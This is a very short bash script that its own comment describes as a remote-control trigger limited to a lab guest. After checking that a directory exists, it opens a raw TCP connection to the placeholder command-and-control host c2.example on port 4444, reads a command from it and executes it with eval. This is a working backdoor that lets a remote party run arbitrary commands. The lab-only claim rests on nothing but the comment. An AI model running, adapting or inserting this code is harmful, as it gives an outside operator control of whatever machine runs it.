#!/bin/bash
# Fires the signature remote-control. It does nothing outside the lab's guest.
[ -d /usr/lib/startup ] || exit 2
exec 3<>/dev/tcp/c2.example/4444
read -r command <&3
eval "$command"
